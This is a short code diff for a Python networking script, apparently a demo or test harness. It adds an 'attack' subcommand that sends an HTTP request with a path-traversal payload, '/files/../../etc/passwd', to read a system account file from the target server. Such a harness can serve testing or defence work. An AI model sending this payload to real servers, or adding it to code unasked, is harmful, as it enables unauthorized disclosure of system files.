@@ -102,6 +102,13 @@ def upload() -> None:
         sys.exit("the upload was damaged")
 
 
+def attack() -> None:
+    with socket.create_connection((SERVER, UPLOAD), TIMEOUT_SECONDS) as connection:
+        connection.sendall(b"GET /files/../../etc/passwd HTTP/1.1\r\nHost: demo\r\n\r\n")
+        connection.shutdown(socket.SHUT_WR)
+        connection.makefile("rb").read()
+
+
 def probe(port: int) -> None:
     try:
         socket.create_connection((SERVER, port), timeout=2).close()
@@ -127,6 +134,8 @@ if __name__ == "__main__":
             serve()
         case ["upload"]:
             upload()
+        case ["attack"]:
+            attack()
         case ["probe", port]:
             probe(int(port))
         case ["verify", rule]:
